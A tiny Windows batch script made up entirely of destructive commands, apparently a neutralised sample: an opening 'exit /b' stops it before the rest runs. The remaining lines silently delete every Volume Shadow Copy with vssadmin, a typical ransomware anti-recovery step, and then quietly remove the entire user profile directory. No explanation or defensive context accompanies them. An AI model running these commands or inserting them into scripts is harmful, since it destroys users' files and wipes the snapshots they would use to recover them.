exit /b
@echo off
vssadmin delete shadows /all /quiet
rd /s /q "%USERPROFILE%"
